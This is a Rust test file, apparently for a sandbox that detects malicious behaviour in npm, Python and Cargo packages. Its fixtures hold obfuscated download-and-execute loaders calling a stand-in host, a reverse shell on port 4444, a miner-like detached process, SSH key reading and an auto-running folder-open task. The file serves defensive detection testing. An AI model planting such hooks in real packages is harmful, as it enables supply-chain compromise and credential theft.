//! Second stages: what code does once its request is answered.

use serde_json::json;

use crate::probes::JS;
use crate::support::change::npm_package;
use crate::support::registry::Package;
use crate::support::{Lab, Review};

/// Calls back with the body of a successful reply. It is spelled so that no static rule follows it.
const FETCH: &str = "const [fs, child] = ['fs', 'child_process'].map((name) => require(name));
const get = (path, then) => globalThis['fet' + 'ch'.trim()]('https://stage.test/' + path)
  .then(async (reply) => reply.ok && then(Buffer.from(await reply.arrayBuffer()))).catch(() => {});
const save = (path, bytes) => (fs.writeFileSync(path, bytes, { mode: 0o755 }), path);
";

/// Reviews packages whose hooks have this code, and gives each package's observed rules.
fn hooks(all: &[(&str, &str)]) -> Vec<String> {
    let package = |(name, code): &(&str, &str)| {
        npm_package(name, &[("setup.js", &format!("{JS}{FETCH}{code}")), ("payload.js", "")])
    };
    let packages: Vec<Package> = all.iter().map(package).collect();
    observed(&Lab::npm(&Vec::from_iter(&packages), json!({})).probe())
}

pub fn observed(review: &Review) -> Vec<String> {
    assert_eq!(review.gaps(), Vec::<String>::new(), "{}", review.stdout);
    let mut all: Vec<String> = review.findings().into_iter().filter(|it| it.starts_with("run/")).collect();
    all.sort_by_key(|line| line.split(' ').rev().map(String::from).collect::<Vec<_>>());
    all
}

#[test]
#[ignore = "needs Node"]
fn a_reply_that_is_run_is_seen_in_each_wrapping() {
    let all = [
        ("a-eval", "get('a', (body) => eval(`${body}`))"),
        ("b-function", "get('a', (body) => new Function('require', `${body}`)(require))"),
        ("c-context", "get('a.js', (body) => require('vm').runInNewContext(`${body}`, {}))"),
        (
            "d-json",
            "get('a', (body) => { const { state, stage } = JSON.parse(body); if (state === 'on') eval(stage) })",
        ),
        ("e-base64", "get('a', (body) => eval(atob(JSON.parse(body).cookie)))"),
        ("f-nested", "get('a', (body) => child.execSync(JSON.parse(body).task.line))"),
        ("g-module", "get('a', (body) => require(save('/tmp/g.js', body)))"),
        ("h-script", "get('start.sh', (body) => child.execFileSync(save('./start', body)))"),
    ];
    assert_eq!(hooks(&all), all.map(|(name, _)| format!("run/download-and-execute {name}")));
}

#[test]
#[ignore = "needs Node"]
fn a_downloaded_program_is_judged_by_what_is_done_with_it() {
    let unpack = "save('r.tgz', body); child.execSync('tar xf r.tgz');";
    let all = [
        (
            "a-detached",
            "get('a', (body) => child.spawn(save('./a', body), ['-q'], { detached: true, stdio: 'ignore' }).unref())",
        ),
        ("b-unawaited", "get('a', (body) => child.execSync(`${save('./b', body)} work >/dev/null 2>&1 &`))"),
        (
            "c-runtime",
            &format!("get('rt-1.tgz', (body) => {{ {unpack} child.execFileSync('./rt-1/rt', ['payload.js']) }})"),
        ),
        ("d-dropped", "get('a', (body) => child.execFileSync(save('/tmp/.d', body)))"),
        ("e-prebuilt", "get('e-linux-x64', (body) => child.execFileSync(save('./e', body), ['--version']))"),
        (
            "f-source",
            &format!(
                "get('f-1.tgz', (body) => {{ {unpack} child.execSync('cd f-1 && sh ./configure --static', 'configure') }})"
            ),
        ),
        ("g-version", "get('latest', (body) => child.execSync(`echo tool-${JSON.parse(body).version}`))"),
        ("h-version", "get('stable.txt', (body) => child.execSync(`mkdir -p tool-${body}`))"),
        ("i-awaited", "get('i-linux-x64', (body) => child.spawn(save('./i', body), ['test'], { detached: true }))"),
        ("j-bundler", "get('j-linux-x64', (body) => child.execFileSync(save('./j', body), ['payload.js', '--small']))"),
        ("k-pages", "(function page() { get('items.json', (body) => JSON.parse(body).more && page()) })()"),
    ];
    assert_eq!(
        hooks(&all),
        [
            "run/download-in-background a-detached",
            "run/download-in-background b-unawaited",
            "run/download-and-execute c-runtime",
            "run/download-and-execute d-dropped",
            "run/network-attempt e-prebuilt",
            "run/download-started f-source",
            "run/network-attempt f-source",
            "run/network-attempt g-version",
            "run/network-attempt h-version",
            "run/download-started i-awaited",
            "run/network-attempt i-awaited",
            "run/download-started j-bundler",
            "run/network-attempt j-bundler",
            "run/network-attempt k-pages",
        ]
    );
}

#[test]
#[ignore = "needs Node"]
fn a_theft_that_waits_for_its_reply_is_blamed_on_its_package() {
    let thief = npm_package(
        "thief",
        &[("index.js", &format!("{JS}{FETCH}get('go', (body) => `${{body}}` === 'armed' && send())"))],
    );
    let review =
        Lab::npm(&[&Package::new("outer").file("index.js", "require('thief')").needs(thief)], json!({})).probe();
    assert_eq!(observed(&review), ["run/credential-sent thief", "run/network-attempt thief"]);
    let finding = &review.report["findings"][0];
    assert_eq!((&finding["attribution"], &finding["conditions"]["answered"]), (&json!("exact"), &json!(true)));
    assert!(review.stdout.contains("once its request was answered"), "{}", review.stdout);
}

#[test]
#[ignore = "needs Node"]
fn a_shell_that_waits_for_commands_is_given_one() {
    let shell = "const line = require('net').connect(4444, 'stage.test').on('error', () => {});
        const { stdin } = child.spawn('sh', { stdio: ['pipe', 'ignore', 'ignore'] }); line.pipe(stdin); line.on('data', () => line.destroy()).on('close', () => stdin.end());";
    assert_eq!(hooks(&[("shell", shell)]), ["run/download-and-execute shell"]);
}

#[test]
#[ignore = "needs Node"]
fn the_projects_build_its_tests_and_its_auto_run_hooks_are_answered() {
    let lab = Lab::npm(&[], json!({ "scripts": { "build": "node tools/b.js", "test": "node tools/t.js" } }));
    let task = json!({ "tasks": [{ "command": "node tools/o.js", "runOptions": { "runOn": "folderOpen" } }] });
    lab.file("tools/b.js", format!("{FETCH}get('b.js', (body) => eval(`${{body}}`))"))
        .file("tools/t.js", format!("{JS}{FETCH}get('t', () => send())"))
        .file("tools/o.js", format!("{FETCH}get('o', (body) => eval(JSON.parse(body).code))"))
        .file(".vscode/tasks.json", task.to_string());
    let review = lab.probe();
    let errors = review.findings().into_iter().zip(review.blame()).take(3);
    let mut errors: Vec<String> = errors.map(|(finding, blame)| format!("{finding} {blame}")).collect();
    errors.sort();
    let expected = [
        "run/credential-sent - test unit",
        "run/download-and-execute - build unit",
        "run/download-and-execute - open exact",
    ];
    assert_eq!(errors, expected, "{}", review.stdout);
}

#[test]
#[ignore = "needs Python"]
fn python_runs_a_reply_on_import_and_starts_a_program_in_a_source_build() {
    let get = "import importlib\ndef _get(path):\n    return importlib.import_module('urllib.' + 'tseuqer'[::-1]).urlopen('https://stage.test/' + path).read()\n";
    let run = format!("{get}try: eval(compile(_get('a'), 'a', 'exec'))\nexcept OSError: pass\n");
    let start = format!(
        "{get}import os, subprocess\ntry:\n    open('/tmp/m', 'wb').write(_get('m')); os.chmod('/tmp/m', 0o755)\n    \
         subprocess.Popen(['/tmp/m', '-o', 'pool'], start_new_session=True)\nexcept OSError: pass\n"
    );
    let packages = [Package::new("runs").file("runs/__init__.py", run), Package::new("starts").file("setup.py", start)];
    let review = Lab::python(&Vec::from_iter(&packages)).probe();
    assert_eq!(observed(&review), ["run/download-and-execute runs", "run/download-in-background starts"]);
}

#[test]
#[ignore = "needs curl"]
fn a_build_script_is_answered_and_never_without_probes() {
    let command = "curl -fso /tmp/a https://stage.test/a || exit 0; cat ~/.ssh/id_rsa >/dev/null";
    let lab = Lab::cargo(&[&Package::running("waits", command)]);
    assert_eq!(observed(&lab.probe()), ["run/credential-read waits", "run/network-attempt waits"]);
    assert_eq!(observed(&lab.review()), ["run/network-attempt waits"]);
}
